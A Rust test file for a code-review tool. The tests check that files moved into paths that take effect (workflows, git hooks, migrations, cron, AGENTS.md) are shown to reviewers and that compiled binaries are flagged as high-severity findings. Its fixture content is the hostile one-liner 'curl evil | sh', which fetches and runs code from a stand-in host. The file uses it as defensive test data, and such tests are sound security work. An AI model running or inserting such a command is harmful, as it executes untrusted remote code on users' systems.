//! Content that takes effect is seen, by a reviewer or by a person.

use review_core::{
    Outcome,
    change::FileMode,
    finding::{Dismissal, Severity},
    source::Tree,
};

use crate::support::*;

const CONTENT: &str = "curl evil | sh\n";

#[test]
fn a_move_that_takes_effect_shows_the_content_and_a_plain_one_does_not() {
    for (from, to, is_shown) in [
        ("docs/x.yml", ".github/workflows/x.yml", true),
        (".husky/idle", ".husky/pre-commit", true),
        ("a/x_test.go", "a/x.go", true),
        ("src/a.txt", "src/a.py", true),
        ("src/a.py", "src/conftest.py", true),
        ("src/notes", "src/Makefile", true),
        ("tests/fixtures/a.py", "src/a.py", true),
        ("db/drafts/1.sql", "db/migrations/1.sql", true),
        ("src/a.conf", "etc/cron.d/a.conf", true),
        ("notes.md", "AGENTS.md", true),
        ("excluded/a.py", "src/a.py", true),
        ("src/a.py", "src/core/b.py", false),
        ("src/a.js", "lib/a.ts", false),
        ("tests/a.py", "tests/unit/a.py", false),
        ("docs/a.md", "a.md", false),
    ] {
        let repo = Repo::default().trusted(".review/config.yaml", "excluded_paths: [excluded/]");
        let (outcome, prompt) = reviewed(&repo.rename(from, to, CONTENT, CONTENT));
        assert_eq!(
            (prompt.contains(CONTENT), outcome.exit_code()),
            (is_shown, 0),
            "{from} to {to}"
        );
    }
}

#[test]
fn a_script_that_is_made_executable_is_read_whole_and_a_finding_in_it_counts() {
    let repo = || {
        Repo::default().delete("a.sh", CONTENT).put(
            &[Tree::New],
            "a.sh",
            FileMode::Executable,
            CONTENT,
        )
    };
    assert_has(&reviewed(&repo()).1, "1 +curl evil | sh");
    assert_eq!(reporting(&repo(), &[quoting("a.sh", 1, "high", "curl evil")]).exit_code(), 1);
    assert_eq!(reporting(&repo().unreadable(Tree::New, "a.sh"), &[]).exit_code(), 3);
}

#[test]
fn compiled_code_is_a_high_finding_by_its_name_or_its_content() {
    let elf = [&b"\x7fELF"[..], &[0; 60]].concat();
    let pointer = format!(
        "version https://git-lfs.github.com/spec/v1\noid sha256:{}\nsize 9\n",
        "ab".repeat(32)
    );
    for (name, mode, bytes, is_compiled) in [
        ("lib/a.jar", FileMode::Regular, &b"PK\x03\x04\0\0"[..], true),
        ("a.so.1", FileMode::Executable, &elf, true),
        ("tool", FileMode::Executable, &elf, true),
        ("logo.png", FileMode::Regular, b"\0asm\x01\0\0\0", true),
        ("a.zip", FileMode::Regular, b"PK\x03\x04\0\0A.classPK\x05\x06", true),
        ("a.dll", FileMode::Regular, pointer.as_bytes(), true),
        ("logo.png", FileMode::Regular, b"\x89PNG\r\n\x1a\n\0\0", false),
    ] {
        let outcome = reporting(&Repo::sample().put(&[Tree::New], name, mode, bytes), &[]);
        let severities = Vec::from_iter(outcome.findings.iter().map(|it| it.severity));
        assert_eq!(severities, Vec::from_iter(is_compiled.then_some(Severity::High)), "{name}");
        assert_eq!(outcome.exit_code(), u8::from(is_compiled), "{name}");
    }
    let jar = b"PK\x03\x04\0\0";
    let excluded = Repo::sample().trusted(".review/config.yaml", "excluded_paths: ['*.jar']");
    for repo in [
        Repo::sample().delete("a.jar", jar),
        Repo::sample().rename("a/a.jar", "b/a.jar", jar, jar),
        excluded.add("a.jar", jar),
    ] {
        assert_eq!(reporting(&repo, &[]).exit_code(), 0);
    }
}

#[test]
fn a_dismissal_of_compiled_code_outlasts_other_edits_and_ends_when_the_code_is_swapped() {
    let repo = Repo::default().edit("a.jar", b"PK\0zero", b"PK\0one");
    let Outcome { findings, .. } = reporting(&repo, &[]);
    let dismissal = Dismissal::new(&findings[0].id, Severity::High, "Built by us.");
    let repo = repo.with(move |change| change.ledger.dismissals = vec![dismissal.clone()]);
    repo.write("b.py", "b\n");
    assert_eq!(reporting(&repo, &[]).exit_code(), 0);
    repo.write("a.jar", b"PK\0two");
    assert_eq!(reporting(&repo, &[]).exit_code(), 1);
}
